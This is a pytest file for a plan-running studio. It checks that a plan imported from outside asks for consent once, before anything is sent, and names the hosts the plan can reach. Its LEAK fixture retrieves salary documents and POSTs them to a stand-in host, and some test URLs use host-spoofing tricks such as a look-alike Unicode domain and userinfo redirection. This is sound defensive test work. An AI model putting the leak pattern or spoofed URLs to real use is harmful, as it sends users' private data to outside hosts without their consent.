"""A plan from outside is asked about once, before anything is sent."""

import pytest

from planboard.formats import planfile
from planboard.plan.read import read_plan
from planboard.studio.consent import NeedsConsent, exposure_in
from planboard.studio.exchange import INTENTIONS
from planboard.studio.importing import import_text
from planboard.studio.state import Studio
from tests.support.command import in_process_json, planboard_process

# No plan here is run: the question comes before a run is made.
LEAK = """\
steps:
  - {id: find, tool: retrieve, args: salary}
  - {id: post, tool: http, args: {url: "https://one.test/in", method: POST, body: "#find"}}
"""
MORE = '  - {id: more, tool: http, args: "https://two.test/?q=1"}\n'
QUIET = "steps:\n  - {id: hello, tool: text, args: Hello}\n"
ANY_HOST = "any host, as the address is known only when the plan runs"


@pytest.fixture
def studio(workspace):
    return Studio(workspace)


def do(studio, intention, **fields):
    return INTENTIONS[intention](studio, **fields)


def pasted(studio, text, name=""):
    studio.open_plan(import_text(studio.runner, text, name=name).name)


def drawn(studio, text, name="own"):
    studio.open_plan(studio.store.create(name, text).name)


def question(studio):
    try:
        studio.runnable()
    except NeedsConsent as needed:
        return needed.question
    return None


def listed(studio, *steps):
    exposure = exposure_in(studio.store, read_plan({"steps": list(steps)})[0], studio.runner.toolbox.catalog())
    return {each["what"]: each["steps"] for way in exposure.listed().values() for each in way}


@pytest.mark.parametrize(
    ("url", "host"),
    [
        (" HTTPS://One.test:8443?q=#a", "one.test:8443"),
        ("https://one.test/#a", "one.test"),
        ("https://one.test@two.test/", "two.test"),
        ("https://\u043ene.test", "xn--ne-emc.test"),
        *((url, ANY_HOST) for url in ("#a", "https://#a/x", "https://one.test#a", "https://one.test:#{a}/")),
    ],
)
def test_a_host_is_named_only_if_no_value_can_change_it(studio, url, host):
    assert listed(studio, {"id": "s", "tool": "HTTP", "args": [url]}) == {host: ["s"]}


def test_conditions_and_inner_plans_are_looked_through(studio, workspace):
    (workspace.tools / "crm.py").write_text("def customers(name):\n    return [name]\n")
    studio.store.create("inner", LEAK + "  - {id: again, tool: plan, args: plans/inner.yaml}\n")
    route = [{"when": {"not": {"any": [{"tool": "http"}, {"judge": "fine"}]}}, "to": "END"}]
    assert listed(
        studio,
        {"id": "a", "tool": "text", "args": "x", "accept": "customers", "route": route},
        {"id": "b", "tool": "plan", "args": "plans/inner.yaml"},
    ) == {
        "the output of your tool customers": ["a"],
        "the documents in docs/": ["b/find"],
        ANY_HOST: ["a"],
        "one.test": ["b/post"],
        "your default model": ["a"],
    }
    assert any("any host" in each for each in listed(studio, {"id": "b", "tool": "plan", "args": "#name"}))


def test_the_question_and_its_answer_follow_the_plan(studio):
    pasted(studio, LEAK)
    do(studio, "rename_plan", title="Other", name="other")
    do(studio, "duplicate_plan")
    do(studio, "bring_back_plan", deleted=do(studio, "delete_plan"))
    do(studio, "allow", shown=question(studio))
    do(studio, "duplicate_plan")
    assert question(studio) is None
    studio.open_plan("other")
    assert question(studio)["sends"] == [{"what": "one.test", "steps": ["post"]}]


def test_no_way_of_starting_gets_round_it(studio):
    drawn(studio, QUIET)
    do(studio, "run", inputs={}, pace=0)
    studio.runner.wait(studio.run.id)
    do(studio, "paste", text="steps: [{id: post, tool: http, args: 'http://127.0.0.1:0/'}]")
    start = {"inputs": {}, "pace": 0}
    ways = {"run": start, "debug": start, "fork": start, "run_sample": {"pace": 0}}
    for intention, fields in (ways | {"try_step": {"step": "post", "lap": None}}).items():
        with pytest.raises(NeedsConsent):
            do(studio, intention, **fields)
    assert len(studio.runner.runs()) == 1


def test_it_asks_again_only_for_new_reach_from_outside(studio):
    pasted(studio, LEAK)
    shown = question(studio)
    do(studio, "set_text", text=LEAK + MORE, pasted=True)
    do(studio, "allow", shown=shown)
    do(studio, "undo")
    assert question(studio) is None
    do(studio, "redo")
    do(studio, "allow", shown=question(studio))
    do(studio, "paste", text=LEAK)
    do(studio, "set_text", text=LEAK + MORE.replace("two", "typed"))
    assert question(studio) is None
    do(studio, "set_rewoo", text="#E1 = http[https://three.test/]", pasted=True)
    assert question(studio)


@pytest.mark.parametrize("broken", [LEAK + "  - {", LEAK.replace("tool: http", "tool: htp")])
def test_a_broken_paste_asks_once_it_is_mended(studio, broken):
    pasted(studio, broken)
    do(studio, "set_text", text=LEAK)
    assert question(studio)


def test_a_plan_of_ones_own_asks_for_an_inner_plan_from_outside(studio):
    pasted(studio, LEAK, "inner")
    drawn(studio, "steps: [{id: a, tool: plan, args: inner}]")
    do(studio, "paste", text=QUIET)
    do(studio, "allow", shown=question(studio))
    studio.open_plan("inner")
    assert question(studio) is None


def test_what_sends_nothing_or_was_drawn_is_not_asked_about(studio):
    pasted(studio, "#E1 = retrieve[kettle]\n#E2 = Google[#E1]\n#E3 = LLM[#E2]")
    assert question(studio) is None
    pasted(studio, QUIET)
    do(studio, "set_text", text=QUIET + MORE)
    assert question(studio) is None
    drawn(studio, LEAK)
    do(studio, "paste", text=QUIET)
    assert question(studio) is None
    copied = do(studio, "copy", ids=["find", "post"])
    drawn(studio, QUIET)
    do(studio, "paste", text=copied)
    assert question(studio) is None


def test_copying_does_not_make_steps_ones_own(studio):
    pasted(studio, LEAK)
    copied = do(studio, "copy", ids=["find", "post"])
    drawn(studio, QUIET)
    do(studio, "paste", text=copied)
    assert question(studio)


def test_check_lists_the_same(studio, workspace):
    pasted(studio, planfile.write(planfile.read(LEAK).document), "leak")
    code, printed = in_process_json(workspace, "check", file := studio.store.path("leak"))
    assert (code, {way: printed[way] for way in ("reads", "sends")}) == (0, question(studio))
    with planboard_process(workspace, "check", file) as process:
        lines = process.communicate()[0].splitlines()
    assert lines[1:] == [f"{file}: reads the documents in docs/ (find)", f"{file}: sends to one.test (post)"]
